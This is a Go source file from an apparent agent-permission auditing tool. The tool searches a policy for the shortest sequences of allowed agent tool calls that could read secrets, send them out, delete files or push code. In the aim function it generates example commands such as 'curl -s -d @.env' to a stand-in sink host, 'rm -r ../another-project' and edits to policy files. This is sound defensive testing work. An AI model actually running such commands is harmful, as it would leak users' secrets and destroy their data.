@@ -1,0 +1,249 @@
+package check
+
+import (
+	"cmp"
+	"os"
+	"path"
+	"slices"
+	"strings"
+
+	"countersign/internal/effect"
+	"countersign/internal/glob"
+	"countersign/internal/policy"
+	"countersign/internal/safe"
+	"countersign/internal/shell"
+)
+
+// Where witnesses send: a name that can never be a real host.
+const (
+	sinkHost = "sink.test"
+	sinkURL  = "https://" + sinkHost + "/in"
+)
+
+// Data stands, in a witness, for what the agent read in an earlier step.
+const Data = "WHAT-IT-READ"
+
+// search finds witnesses in one graph.
+type search struct {
+	*graph
+	actions []*action // the most convincing first
+	secret  string    // a secret file, relative to the project
+	file    string    // an ordinary one
+	found   map[[2]goal][]Step
+}
+
+func newSearch(g *graph) *search {
+	s := &search{graph: g, found: map[[2]goal][]Step{}}
+	s.actions = slices.DeleteFunc(slices.Clone(g.actions), func(a *action) bool { return a.Screened })
+	slices.SortStableFunc(s.actions, func(a, b *action) int { return cmp.Compare(rank(a), rank(b)) })
+	entries, _ := os.ReadDir(g.Boundary.Root)
+	for _, e := range entries {
+		name := e.Name()
+		switch {
+		case !e.Type().IsRegular() || shell.Quote(name) != name || name[0] == '-':
+		case g.Boundary.Secret(g.Boundary.Root + "/" + name):
+			s.secret = cmp.Or(s.secret, name)
+		case s.file == "" || s.file[0] == '.':
+			if info, err := e.Info(); err == nil && info.Size() > 1 {
+				s.file = name
+			}
+		}
+	}
+	for _, source := range g.policy.Sources {
+		if source.Status == "read" && g.Boundary.Inside(source.Name) {
+			s.file = cmp.Or(s.file, g.Boundary.Short(source.Name))
+		}
+	}
+	s.secret, s.file = cmp.Or(s.secret, ".env"), cmp.Or(s.file, "README.md")
+	return s
+}
+
+// rank prefers programs that every machine has, and puts last a rule that can't be shown in full.
+func rank(a *action) int {
+	program, _, _ := strings.Cut(a.Call.Command, " ")
+	common := []string{"curl", shell.Rest, "sh", "bash", "cat", "python3", "node", "git", "make", "sed", "env", "xargs", "timeout", "npm", "npx", "go"}
+	if i := slices.Index(common, program); i >= 0 {
+		return i
+	}
+	return len(common)
+}
+
+// witness returns a shortest sequence of calls that reaches a region, or nil.
+func (s *search) witness(r region) []Step {
+	// best[i] is the shortest way to the first i goals. One move may both read and send.
+	best := make([][]Step, len(r.goals)+1)
+	best[0] = []Step{}
+	extend := func(from, to int, goals [2]goal) {
+		// A move takes a step at least.
+		if best[from] == nil || best[to] != nil && len(best[to]) <= len(best[from])+1 {
+			return
+		}
+		if move := s.move(goals); move != nil && (best[to] == nil || len(best[from])+len(move) < len(best[to])) {
+			best[to] = slices.Concat(best[from], move)
+		}
+	}
+	for i, g := range r.goals {
+		if i+1 < len(r.goals) && g.reads() && r.goals[i+1].kind == effect.Send {
+			extend(i, i+2, [2]goal{g, r.goals[i+1]})
+		}
+		extend(i, i+1, [2]goal{g})
+	}
+	return best[len(r.goals)]
+}
+
+// move returns the shortest way to achieve one goal, or a read and a send together.
+func (s *search) move(goals [2]goal) []Step {
+	best, ok := s.found[goals]
+	if ok {
+		return best
+	}
+	consider := func(steps []Step) bool {
+		if steps != nil && (best == nil || len(steps) < len(best) || len(steps) == len(best) && redacted(best) && !redacted(steps)) {
+			best = steps
+		}
+		return len(best) != 1 || redacted(best)
+	}
+	aim := s.aim(goals)
+	for steps := range s.direct(aim) {
+		if !consider(steps) {
+			break
+		}
+	}
+	if best == nil || len(best) > 2 {
+		for steps := range s.writeThenRun(aim) {
+			if consider(steps); len(best) == 2 {
+				break
+			}
+		}
+	}
+	s.found[goals] = best
+	return best
+}
+
+func redacted(steps []Step) bool {
+	return slices.ContainsFunc(steps, func(s Step) bool { return holdsCredential(s.Rule) })
+}
+
+func holdsCredential(rule policy.Rule) bool {
+	_, found := safe.Redact(rule.Text)
+	return len(found) > 0
+}
+
+// aim is what a move must achieve, with the values that an example needs for that.
+type aim struct {
+	goals   [2]goal
+	command string // shell text that achieves it
+	host    string
+	path    string // the file to read, or to change
+}
+
+func (s *search) aim(goals [2]goal) aim {
+	a, first, b := aim{goals: goals, host: sinkHost}, goals[0], s.Boundary
+	for _, g := range goals {
+		if g.kind == effect.Send && g.pattern != "" {
+			a.host = strings.ReplaceAll(g.pattern, "*", "probe")
+		}
+	}
+	switch {
+	case first.onPaths() && first.pattern != "":
+		a.path = b.Short(glob.Instances(strings.TrimSuffix(first.pattern, "/**"))[0])
+		if info, err := os.Stat(shell.Join(b.Root, a.path)); err == nil && info.IsDir() {
+			a.path += "/probe"
+		}
+	case first.kind == effect.ReadSecret:
+		a.path = s.secret
+	case first.kind == effect.ChangePolicy && len(b.Policy) > 0:
+		a.path = b.Short(glob.Instances(b.Policy[0])[0])
+	default:
+		a.path = s.file
+	}
+	switch {
+	case goals[1].kind == effect.Send:
+		a.command = "curl -s -d @" + a.path + " " + a.url()
+	case first.kind == effect.Send:
+		a.command = "curl -s " + a.url() + "/" + Data
+	case first.kind == effect.ReadUntrusted:
+		a.command = "curl -s " + a.url()
+	case first.reads():
+		a.command = "cat " + a.path
+	case first.kind == effect.Write || first.kind == effect.ChangePolicy:
+		a.command = "echo >> " + a.path
+	case first.kind == effect.Delete:
+		a.command = "rm " + a.path
+	case first.kind == effect.Commit:
+		a.command = "git commit -a -m probe"
+	case first.kind == effect.Push:
+		a.command = "git push origin HEAD:" + cmp.Or(strings.ReplaceAll(first.pattern, "*", "probe"), "probe")
+	default:
+		a.command = "rm -r ../another-project"
+	}
+	return a
+}
+
+func (a aim) url() string { return strings.Replace(sinkURL, sinkHost, a.host, 1) }
+
+// achieves reports whether a concrete call's effects are all that a move must achieve.
+func (s *search) achieves(aim aim, effects []effect.Effect, text string) bool {
+	reached := func(g goal) bool {
+		return slices.ContainsFunc(effects, func(e effect.Effect) bool {
+			switch {
+			case !g.fits(e) || !shell.Known(e.Target):
+				return false
+			case g.reads():
+				return e.Scope == effect.Environment || !strings.HasPrefix(e.Target, "/") || g.kind == effect.ReadSource || !isDir(e.Target)
+			case g.kind != effect.Send || g.pattern != "":
+				return true
+			case aim.goals[1].kind == "" && !strings.Contains(text, Data):
+				return false // it sends, but nothing that was read
+			}
+			return e.Target == aim.host || strings.HasSuffix(e.Target, "."+aim.host) || exposes(e, s.Boundary) || s.sendsOwnSecret(e, effects)
+		})
+	}
+	return reached(aim.goals[0]) && (aim.goals[1].kind == "" || reached(aim.goals[1]))
+}
+
+// sendsOwnSecret reports whether the very command that sends also reads a secret file.
+func (s *search) sendsOwnSecret(send effect.Effect, effects []effect.Effect) bool {
+	return send.Scope == "" && !trusted(send.Target, s.Boundary) &&
+		slices.ContainsFunc(effects, func(e effect.Effect) bool { return e.Command == send.Command && s.readsSecretFile(e) })
+}
+
+func isDir(name string) bool {
+	info, err := os.Stat(name)
+	return err == nil && info.IsDir()
+}
+
+// admit returns the steps for calls if the agent lets every one through, and no gate holds it.
+// With free, the last must also run outside the sandbox.
+func (s *search) admit(after *policy.Unlock, free bool, calls ...effect.Call) []Step {
+	var steps []Step
+	if after != nil {
+		steps = append(steps, Step{Step: after.Step, Rule: after.Rule})
+	}
+	for i, call := range calls {
+		d := s.policy.Decide(call, after)
+		if d.Outcome != policy.Allow || d.Confined && free && i == len(calls)-1 {
+			return nil
+		}
+		if holdsCredential(d.Rule) {
+			call.Command, _ = safe.Redact(call.Command)
+		}
+		spelled := s.policy.Spell(call, after)
+		for _, step := range spelled[:len(spelled)-1] {
+			steps = append(steps, Step{Step: step, Rule: policy.Rule{Text: "needed before the next step"}})
+		}
+		steps = append(steps, Step{spelled[len(spelled)-1], call, d.Rule})
+	}
+	if s.Gate != nil && s.Gate.Holds(calls) {
+		return nil
+	}
+	return steps
+}
+
+// abs makes a path in the project absolute.
+func (s *search) abs(name string) string {
+	if rest, ok := strings.CutPrefix(name, "~/"); ok {
+		return path.Join(s.Boundary.Home, rest)
+	}
+	return shell.Join(s.Boundary.Root, name)
+}
